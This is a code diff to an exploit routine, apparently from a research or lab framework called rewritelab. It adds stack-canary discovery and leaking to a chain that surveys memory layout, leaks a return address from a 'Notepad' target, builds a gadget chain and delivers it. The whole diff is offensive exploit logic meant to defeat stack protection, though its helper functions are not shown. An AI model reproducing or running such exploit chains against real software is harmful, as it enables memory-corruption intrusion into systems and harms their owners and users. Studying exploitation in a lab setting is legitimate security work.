@@ -6,6 +6,7 @@ descriptor, if the result register seems to say that the last read was a short o
 """
 
 from rewritelab.attacks import relay
+from rewritelab.attacks.canary import find_canary, leak_canary
 from rewritelab.attacks.flow import Flow
 from rewritelab.attacks.model import Attack, AttackBroken, Attacker, Goal
 from rewritelab.attacks.survey import Layout, survey
@@ -20,9 +21,12 @@ _EPILOGUE_GUESSES = 16
 
 def _run(attacker: Attacker) -> None:
     layout = survey(attacker)
+    canary = find_canary(attacker, layout, DRAFT)
     target = Notepad(attacker.connect())
     target.edit()
     live = relay.leak_return_address(attacker, target, layout)
+    canary = leak_canary(attacker, target, canary)
+    secrets = canary.secrets(live) if canary else ()
 
     code = Code(attacker.copy, live.base)
     flow = relay.flow_of(code, live)
@@ -38,10 +42,10 @@ def _run(attacker: Attacker) -> None:
     )
 
     starts, note = flow.starts(fixed.__contains__), live.span("saved_note")
-    chain = relay.relay_chain(attacker, code, starts, note, _restored(code, flow, live))
+    chain = relay.relay_chain(attacker, code, starts, note, _restored(code, flow, live), secrets)
     relay.report_chain(attacker, "find gadgets", chain, live)
 
-    relay.deliver(attacker, target, chain, live, relay.return_gap(code, live, DRAFT.owner))
+    relay.deliver(attacker, target, chain, live, relay.return_gap(code, live, DRAFT.owner), canary)
 
 
 def _restored(code: Code, flow: Flow, layout: Layout) -> tuple[tuple[str, int], ...]:
